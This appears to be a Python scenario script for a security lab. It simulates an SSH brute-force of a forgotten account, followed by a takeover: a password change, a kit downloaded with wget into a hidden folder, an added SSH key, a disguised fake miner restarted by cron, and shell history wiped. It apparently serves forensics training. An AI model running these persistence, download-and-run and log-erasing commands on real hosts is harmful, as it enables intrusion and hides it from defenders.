"""A bot guesses the password of a forgotten account. Its operator comes back, takes the account and starts a miner."""

from lab import routine
from lab.host import Host, Login

MARTA = Login("marta", "10.20.4.31", "kelp-Lantern-58", "marta@thinkpad")
OWEN = Login("owen", "10.20.4.47", "8-orchard-Violin", "owen@desk")
SCANNER = Login("scanner", "10.20.6.12", "scanner123")

BOT = "203.0.113.148"
OPERATOR = "203.0.113.91"
STORE = "192.0.2.77"
HIDEOUT = "/var/tmp/.font-cache"


def play(host: Host) -> None:
    host.install("files02", "Europe/Lisbon", web=False)
    host.add_account(MARTA, "sudo,adm")
    host.add_account(OWEN, "sudo,adm")
    host.add_account(SCANNER)
    host.boot()

    host.at(0, "10:05")
    routine.rounds(host, MARTA, "sudo install -d -o scanner -g scanner /srv/scans")
    host.at(1, "11:20")
    host.client(SCANNER, "seq 9000 > scan-0412.pdf; scp scan-0412.pdf host:/srv/scans/")
    host.at(1, "21:47")
    routine.ssh_scan(host, "192.0.2.203")
    host.at(2, "09:10")
    with host.session(OWEN) as shell:
        shell.run("ls -l /srv/scans")
        shell.edit("sudo nano /etc/cron.d/old-scans", "15 4 * * * scanner find /srv/scans -mtime +90 -delete\n")
    host.daily("04:15")
    host.at(3, "14:30")
    routine.rounds(host, MARTA)

    host.at(4, "02:36")
    guessed = SCANNER.moved_to(BOT)
    with host.step(
        "Guesses the password of scanner",
        BOT,
        proof=f"grep 'Accepted password for scanner from {BOT}' /var/log/auth.log",
    ):
        routine.failed_logins(host, BOT, "root", "root", "admin", "admin", "ftp")
        routine.failed_logins(host, BOT, "printer", "printer", "scan", "scan", "backup")
        routine.failed_logins(host, BOT, *["scanner"] * 6)
        host.ssh_command(guessed, "uname -a; nproc; grep -m1 'model name' /proc/cpuinfo")

    host.at(4, "09:02")
    routine.rounds(host, OWEN)

    host.at(4, "13:44")
    _mine(host, SCANNER.moved_to(OPERATOR))
    routine.rounds(host, MARTA)


def _mine(host: Host, login: Login) -> None:
    host.remote_file("/tmp/kit/config.json", '{"pools": [{"url": "stratum+tcp://192.0.2.78:3333", "user": "rig7"}]}\n')
    host.remote_file("/tmp/kit/run", f"#!/bin/sh\ncd {HIDEOUT}\npgrep -x kswapd1 || nohup ./kswapd1 864000 &\n")
    host.remote(STORE, "cp /usr/bin/sleep /tmp/kit/kswapd1; tar -czf /srv/fonts.tgz -C /tmp/kit .")

    with host.step(
        "Logs in from a second address",
        OPERATOR,
        proof=f"grep 'Accepted password for scanner from {OPERATOR}' /var/log/auth.log",
    ):
        shell = host.ssh(login)
        shell.run("w\nlscpu | head -15\nsudo -l")
    with host.step(
        "Changes the account's password",
        "password changed for scanner",
        ("/usr/bin/passwd", "scanner"),
        proof="grep 'password changed for scanner' /var/log/auth.log",
    ):
        shell.answer("passwd", login.password, "Zq81mmvTe0p", "Zq81mmvTe0p")
    with host.step("Downloads a kit into a hidden folder", "fonts.tgz", STORE, proof=f"test -x {HIDEOUT}/kswapd1"):
        shell.run(f"""
            mkdir {HIDEOUT}; cd {HIDEOUT}
            wget -q {STORE}/fonts.tgz
            tar xf fonts.tgz; rm -f fonts.tgz; chmod +x *
        """)
    with host.step(
        "Adds a key to the account",
        "/home/scanner/.ssh/authorized_keys",
        "~/.ssh/authorized_keys",
        "rsa-key-20190411",
        proof="grep rsa-key /home/scanner/.ssh/authorized_keys",
    ):
        key = host.public_key("rsa-key-20190411")
        shell.run(f"mkdir -p ~/.ssh && echo '{key}' >> ~/.ssh/authorized_keys && chmod -R go= ~/.ssh")
    with host.step("Starts the miner under a kernel thread's name", "kswapd1", proof="pgrep -x kswapd1", lasting=True):
        shell.run("./run > /dev/null 2>&1")
    with host.step(
        "Has cron restart the miner",
        "crontabs/scanner",
        f"{HIDEOUT}/run",
        "REPLACE (scanner)",
        proof="grep font-cache /var/spool/cron/crontabs/scanner",
        lasting=True,
    ):
        shell.run(f"(echo '@reboot {HIDEOUT}/run'; echo '*/2 * * * * {HIDEOUT}/run >/dev/null 2>&1') | crontab -")
    with host.step(
        "Sends the shell's history to /dev/null",
        (".bash_history", "/dev/null"),
        "history -c",
        proof="test -L /home/scanner/.bash_history",
    ):
        shell.run("ln -sf /dev/null ~/.bash_history; history -c")
    shell.close()
    host.await_jobs(2)
